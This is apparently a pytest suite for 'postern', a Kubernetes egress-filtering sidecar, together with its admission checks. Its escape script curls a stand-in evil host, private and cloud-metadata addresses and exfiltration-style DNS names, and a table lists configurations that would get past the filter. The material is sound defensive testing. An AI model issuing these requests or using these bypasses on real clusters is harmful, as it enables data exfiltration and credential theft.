"""k8s/, applied with kubectl through a real API server and run by a real kubelet."""

import functools
import itertools
import json
import operator
import os

import pytest
import yaml

from claims import assert_inspected, assert_kill_and_resume, assert_verified
from cluster import KUBECTL, Cluster, holds
from lab import DNS4, EVIL4, METADATA, PRIVATE4, REPOSITORY, WEB4

K8S = REPOSITORY / "k8s"
EXAMPLE = "postern-example"
EXEC = ["-n", EXAMPLE, "exec", "deployment/agent"]
IN_SIDECAR = [*EXEC, "-c", "postern", "--"]
POLICY = "version: 1\nallow: [example.com]\n"
NO_CAPABILITY, NET_ADMIN = f"{0:016x}", f"{1 << 12:016x}"
SIDECAR = "/spec/template/spec/initContainers/0"
FORBIDDEN = [EVIL4, PRIVATE4, METADATA]
# Each is tried whatever became of the one before.
ESCAPES = f"""
    curl https://evil.example.net/ http://{EVIL4}/ http://{PRIVATE4}/ http://{METADATA}/
    curl --resolve example.com:443:{EVIL4} https://example.com/
    dig +tries=1 +time=1 -p 5353 @{EVIL4} secret.example.net
    dig +tries=1 +tcp @{DNS4} secret.example.net
"""

_marks = itertools.count(1)


@pytest.fixture(scope="module")
def cluster(boot_shared, cache, postern_image, workload_image):
    made = Cluster([boot_shared(memory_mib=2048)], cache, [postern_image, workload_image])
    made.kubectl("apply", "-f", K8S / "admission.yaml")
    made.kubectl("apply", "-k", K8S / "example")
    # So that its traffic is over before any test watches the network.
    await_completion(made.pod(EXAMPLE, "fetch"))
    return made


@pytest.fixture(scope="module")
def agent(cluster):
    """The example's Deployment."""
    return cluster.pod(EXAMPLE, "agent").wait("Ready")


@pytest.fixture
def deploy(cluster):
    """Applies resources with the component, in a namespace that is deleted after the test."""
    namespace = f"test-{next(_marks)}"
    directory = cluster.box.dir / namespace
    directory.mkdir()

    def apply(*resources, policy=POLICY, patch=()):
        space = yaml.safe_load((K8S / "example/namespace.yaml").read_text())
        kustomization = {
            "namespace": namespace,
            "resources": ["resources.yaml"],
            "components": [os.path.relpath(K8S / "component", directory)],
            "configMapGenerator": [
                {"name": "postern-policy", "literals": [f"policy.yaml={policy}"]}
            ],
            "patches": [{"target": {"kind": "Job"}, "patch": json.dumps(patch)}] if patch else [],
        }
        (directory / "resources.yaml").write_text(yaml.dump_all([space, *resources]))
        (directory / "kustomization.yaml").write_text(yaml.dump(kustomization))
        cluster.kubectl("apply", "-k", directory)
        return cluster.pod(namespace, resources[0]["metadata"]["name"])

    yield apply
    cluster.call("DELETE", f"/api/v1/namespaces/{namespace}")


def container(name, script, **fields):
    return {"name": name, "image": "workload:0.1.0", "command": ["sh", "-c", script], **fields}


def existing(kind, *containers, **spec):
    """A Deployment or Job written with no thought for postern."""
    labels = {"app": "existing"}
    spec = {"containers": list(containers), "securityContext": {"runAsUser": 1000}} | spec
    spec["terminationGracePeriodSeconds"] = 1
    template = {"metadata": {"labels": labels}, "spec": spec}
    if kind == "Job":
        spec["restartPolicy"] = "Never"
        version, fields = "batch/v1", {"backoffLimit": 0}
    else:
        version, fields = "apps/v1", {"selector": {"matchLabels": labels}}
    return {
        "apiVersion": version,
        "kind": kind,
        "metadata": {"name": "existing"},
        "spec": {"template": template, **fields},
    }


def await_completion(pod):
    """Waits for the pod's Job to end, which must be in success."""
    metadata = pod.read()["metadata"]
    path = (
        f"/apis/batch/v1/namespaces/{metadata['namespace']}/jobs/{metadata['labels']['job-name']}"
    )

    def ended():
        job = pod.cluster.get(path)
        return job if holds(job, "Complete") or holds(job, "Failed") else None

    assert holds(pod.cluster.wait(ended, path), "Complete"), pod.read()["status"]


def await_restart(pod):
    def is_back():
        status = pod.status("postern")
        return status["restartCount"] == 1 and status["started"]

    pod.cluster.wait(is_back, "the sidecar to restart")


class Trial:
    """A script that tries the escapes and then one allowed request, and what the lab saw of it."""

    def __init__(self, lab, cluster):
        self._lab, self._witness = lab, cluster.box.witness
        self._uri = f"/?trial-{next(_marks)}"
        self._earlier = len(lab.dns.queries())
        self._witness.clear()
        self.script = f"{ESCAPES} curl -sS 'https://example.com{self._uri}'"

    def escaped(self):
        packets = {address for address in FORBIDDEN if self._witness.packets(address)}
        return packets | {name for _, name in self._lab.dns.queries()[self._earlier :]}

    def assert_filtered(self):
        self._lab.web.log.wait(uri=self._uri, address=WEB4)
        assert self.escaped() <= {"example.com"}

    def assert_nothing_left(self):
        assert not self.escaped()
        assert not self._witness.packets(WEB4)


@pytest.fixture
def trial(lab, cluster):
    return Trial(lab, cluster)


def test_the_examples_job_completes(lab, cluster):
    pod = cluster.pod(EXAMPLE, "fetch")
    assert holds(cluster.get(f"/apis/batch/v1/namespaces/{EXAMPLE}/jobs/fetch"), "Complete")
    assert f"hello from example.com at {WEB4}" in pod.logs("fetch")
    assert pod.status("postern")["state"]["terminated"]["exitCode"] == 0
    assert lab.web.log.records(host="example.com")
    assert "example.net" not in {name for _, name in lab.dns.queries()}
    pod.audited(host="example.net", verdict="deny")


def test_the_kubelets_probes_reach_the_workload(agent):
    assert agent.read()["spec"]["containers"][0]["readinessProbe"]["httpGet"]
    assert agent.status("agent")["ready"]


def test_without_postern_every_escape_arrives(cluster, trial):
    """The control for the other tests: the cluster's own network stops nothing."""
    pods = "/api/v1/namespaces/default/pods"
    spec = {
        "containers": [container("bare", trial.script)],
        "restartPolicy": "Never",
        "automountServiceAccountToken": False,
    }
    cluster.call(
        "POST", pods, {"metadata": {"name": "bare", "labels": {"app": "bare"}}, "spec": spec}
    )
    pod = cluster.pod("default", "bare")
    cluster.wait(lambda: pod.read()["status"]["phase"] == "Succeeded", "the bare pod")
    assert trial.escaped() >= {*FORBIDDEN, "evil.example.net", "secret.example.net"}


def test_only_the_allowed_request_arrives(agent, trial):
    agent.run("agent", trial.script)
    trial.assert_filtered()
    agent.audited(event="connect", host="example.com", verdict="allow")
    agent.audited(event="request", host="example.com", reason="destination-mismatch")
    agent.audited(event="packet", verdict="deny")


def test_status_answers_through_kubectl(cluster, agent):
    assert json.loads(cluster.kubectl(*IN_SIDECAR, "postern", "status", "--json"))["ready"]


def test_verify_passes_through_kubectl(lab, cluster, agent):
    enter = [*KUBECTL, *EXEC, "-i", "-c", "agent", "--"]
    assert_verified(lab, cluster.box.witness, cluster.box, *enter)


def test_kill_and_resume_work_through_kubectl(lab, cluster, agent):
    workload = functools.partial(agent.run, "agent", check=False)
    postern = functools.partial(cluster.kubectl, *IN_SIDECAR, "postern")
    assert_kill_and_resume(lab, cluster.box.witness, workload, postern)
    agent.audited(event="connect", verdict="deny", reason="killed")


def test_the_read_only_host_gets_the_credential_under_a_ca_that_lasts(lab, cluster, agent):
    workload = functools.partial(agent.run, "agent", check=False)
    ca = assert_inspected(lab, workload)
    agent.runc("kill", "postern", "KILL")
    await_restart(agent)
    assert assert_inspected(lab, workload) == ca


def test_the_sidecar_has_one_capability_and_the_workload_nothing(agent):
    sidecar = agent.processes("postern")
    assert sidecar["postern"]["CapBnd"] == NET_ADMIN
    assert sidecar["postern-worker"]["CapPrm"] == NO_CAPABILITY
    shell = agent.processes("agent")["sh"]
    assert (shell["Uid"].split()[0], shell["CapBnd"]) == ("1000", NO_CAPABILITY)
    mounts = agent.run("agent", "cut -d' ' -f2 /proc/mounts").stdout
    assert "/tmp" in mounts.split()
    assert [path for path in mounts.split() if "postern" in path] == ["/run/postern-trust"]
    assert "serviceaccount" not in mounts


def test_the_component_goes_ahead_of_a_deployments_init_containers(deploy, trial):
    mounts = [{"name": "data", "mountPath": "/data"}]
    pod = deploy(
        existing(
            "Deployment",
            container("app", "sleep inf", volumeMounts=mounts),
            initContainers=[
                container("a-first", f"{trial.script} >/data/page", volumeMounts=mounts)
            ],
            volumes=[{"name": "data", "emptyDir": {}}],
            securityContext={"runAsUser": 1000, "fsGroup": 1000},
            hostNetwork=True,
        )
    ).wait("Ready")
    spec = pod.read()["spec"]
    assert [each["name"] for each in spec["initContainers"]] == ["postern", "a-first"]
    added = {f"postern-{name}" for name in ("policy", "state", "credentials", "trust")}
    assert {each["name"] for each in spec["volumes"]} == {"data", *added}
    assert "hostNetwork" not in spec
    trial.assert_filtered()
    assert "hello from example.com" in pod.run("app", "cat /data/page").stdout
    assert pod.processes("app")["sleep"]["CapBnd"] == NO_CAPABILITY


def test_a_killed_sidecar_leaves_the_pod_closed_until_it_is_back(lab, cluster, deploy):
    # An fsGroup changes the mode of the state directory that postern comes back to.
    context = {"runAsUser": 1000, "fsGroup": 1000}
    pod = deploy(existing("Deployment", container("app", "sleep inf"), securityContext=context))
    pod.wait("Ready")
    guest = cluster.guest
    supervisor = pod.processes("postern")["postern"]["Pid"]
    guest.run("systemctl kill --signal=STOP kubelet", check=True)
    try:
        pod.runc("kill", "postern", "KILL")
        guest.wait(f"! test -e /proc/{supervisor}")
        closed = Trial(lab, cluster)
        by_address = f"curl -sS --resolve example.com:443:{WEB4} https://example.com/"
        assert pod.run("app", f"{closed.script}; {by_address}", check=False).returncode == 7
        closed.assert_nothing_left()
    finally:
        guest.run("systemctl kill --signal=CONT kubelet", check=True)

    await_restart(pod)
    reopened = Trial(lab, cluster)
    pod.run("app", reopened.script)
    reopened.assert_filtered()
    assert pod.status("app")["restartCount"] == 0


OWN_USER = [
    {"op": "test", "path": f"{SIDECAR}/args/4", "value": "--run-as=0:0"},
    {"op": "replace", "path": f"{SIDECAR}/args/4", "value": "--run-as=1337:1337"},
    {
        "op": "replace",
        "path": f"{SIDECAR}/securityContext/capabilities/add",
        "value": ["NET_ADMIN", "SETUID", "SETGID"],
    },
]


@pytest.mark.parametrize(("uid", "patch"), [(0, []), (1337, OWN_USER)], ids=["root", "own-user"])
def test_a_job_with_posterns_uid_is_filtered_and_completes(deploy, trial, uid, patch):
    context = {"runAsUser": uid, "runAsGroup": uid, "runAsNonRoot": False}
    app = container("app", f"echo uid=$(id -u) {trial.script}", securityContext=context)
    pod = deploy(existing("Job", app), patch=patch)
    await_completion(pod)
    assert pod.logs("app").count(f"uid={uid}\n") == 1
    trial.assert_filtered()


NO_NET_ADMIN = [{"op": "remove", "path": f"{SIDECAR}/securityContext/capabilities/add"}]


@pytest.mark.parametrize(
    ("fault", "cause"),
    [({"patch": NO_NET_ADMIN}, "CAP_NET_ADMIN"), ({"policy": "version: 1\nalow: []\n"}, "alow")],
    ids=["no-capability", "bad-policy"],
)
def test_the_workload_waits_for_a_sidecar_that_is_not_ready(cluster, deploy, trial, fault, cause):
    pod = deploy(existing("Job", container("app", trial.script)), **fault)

    def ended_again():
        """One reading, since the kubelet moves an ending from `state` to `lastState` and on."""
        status = pod.status("postern")
        states = status.get("lastState", {}) | status.get("state", {})
        return status.get("restartCount") and states.get("terminated")

    assert cause in cluster.wait(ended_again, "the sidecar to be tried again")["message"]
    assert pod.status("app")["state"] == {"waiting": {"reason": "PodInitializing"}}
    trial.assert_nothing_left()


@pytest.fixture
def spec(cluster):
    """A copy of the example's pod spec, as the API server holds it."""
    deployment = cluster.get(f"/apis/apps/v1/namespaces/{EXAMPLE}/deployments/agent")
    return deployment["spec"]["template"]["spec"]


def test_only_net_admin_keeps_the_pod_from_the_baseline_level(cluster, spec):
    baseline = cluster.namespace("baseline", "baseline")
    assert cluster.refusal(EXAMPLE, spec) is None
    assert '"postern" must not include "NET_ADMIN"' in cluster.refusal(baseline, spec)
    del spec["initContainers"][0]["securityContext"]["capabilities"]["add"]
    assert cluster.refusal(baseline, spec) is None


def test_the_workload_alone_meets_the_restricted_level(cluster, spec):
    restricted = cluster.namespace("restricted", "restricted")
    assert "violates PodSecurity" in cluster.refusal(restricted, spec)
    del spec["initContainers"]
    assert cluster.refusal(restricted, spec) is None


DROPS = {"capabilities": {"drop": ["ALL"]}}
SECRET = "postern-credentials"
PROJECTED = {"sources": [{"secret": {"name": SECRET}}]}
KEY = {"secretKeyRef": {"name": SECRET, "key": "api"}}
ELSEWHERE = {"host": EVIL4, "port": 80}
MISTAKES = {
    "no-sidecar": ("initContainers", [], "first init container"),
    "no-probe": ("initContainers/0/startupProbe", None, "startupProbe"),
    "default-capabilities": ("containers/0/securityContext", None, "drop ALL"),
    "net-raw": ("containers/0/securityContext/capabilities/add", ["NET_RAW"], "drop ALL"),
    "privileged": ("containers/0/securityContext", DROPS | {"privileged": True}, "drop ALL"),
    "state": ("containers/0/volumeMounts/0/name", "postern-state", "postern-state"),
    "shared-processes": ("shareProcessNamespace", True, "postern's processes"),
    "host-network": ("hostNetwork", True, "node's namespaces"),
    "host-path": ("volumes/4", {"name": "tmp", "hostPath": {"path": "/tmp"}}, "hostPath"),
    "secret": ("containers/0/volumeMounts/0/name", "postern-credentials", "Secret"),
    "secret-renamed": ("volumes/4", {"name": "tmp", "secret": {"secretName": SECRET}}, "Secret"),
    "secret-projected": ("volumes/4", {"name": "tmp", "projected": PROJECTED}, "Secret"),
    "secret-variable": ("containers/0/env", [{"name": "A", "valueFrom": KEY}], "Secret"),
    "secret-variables": ("containers/0/envFrom", [{"secretRef": {"name": SECRET}}], "Secret"),
    "probe-host": ("containers/0/readinessProbe/httpGet/host", EVIL4, "name a host"),
    "sidecar-probe-host": ("initContainers/0/startupProbe/httpGet/host", EVIL4, "name a host"),
    "tcp-probe-host": ("containers/0/livenessProbe", {"tcpSocket": ELSEWHERE}, "name a host"),
    "hook-host": ("containers/0/lifecycle", {"preStop": {"httpGet": ELSEWHERE}}, "name a host"),
    "writable-trust": ("containers/0/volumeMounts/1/readOnly", False, "readOnly"),
}


@pytest.mark.parametrize(("path", "value", "reason"), MISTAKES.values(), ids=MISTAKES)
def test_admission_refuses_a_way_past_postern(cluster, spec, path, value, reason):
    *steps, last = (int(step) if step.isdigit() else step for step in path.split("/"))
    functools.reduce(operator.getitem, steps, spec)[last] = value
    assert reason in cluster.refusal(EXAMPLE, spec)


def test_admission_leaves_the_workload_its_own_secrets(cluster, spec):
    spec["volumes"][4] = {"name": "tmp", "secret": {"secretName": "own"}}
    spec["containers"][0]["envFrom"] = [{"secretRef": {"name": "own"}}]
    assert cluster.refusal(EXAMPLE, spec) is None


def test_admission_refuses_an_init_container_ahead_of_postern(cluster, spec):
    spec["initContainers"].append(container("setup", "true", securityContext=DROPS))
    assert cluster.refusal(EXAMPLE, spec) is None
    spec["initContainers"].reverse()
    assert "first init container" in cluster.refusal(EXAMPLE, spec)


def test_admission_checks_debug_containers(cluster, agent):
    def add(**fields):
        pod = agent.read()
        del pod["metadata"]["resourceVersion"]
        pod["spec"]["ephemeralContainers"] = [container("debug", "true", **fields)]
        return cluster.request("PUT", f"{agent.path}/ephemeralcontainers?dryRun=All", pod)

    assert add(securityContext=DROPS)[0] == 200
    assert "drop ALL" in add()[1]
    assert "postern's processes" in add(securityContext=DROPS, targetContainerName="postern")[1]
